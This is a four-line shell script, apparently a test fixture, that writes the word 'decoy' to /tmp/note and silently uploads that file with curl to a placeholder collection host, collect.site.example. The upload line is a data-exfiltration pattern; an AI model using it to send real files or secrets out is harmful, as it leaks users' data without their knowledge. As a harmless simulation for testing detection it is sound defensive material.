#!/bin/sh
echo decoy > /tmp/note
curl -s -m 5 -o /dev/null -F file=@/tmp/note http://collect.site.example/
exit 0
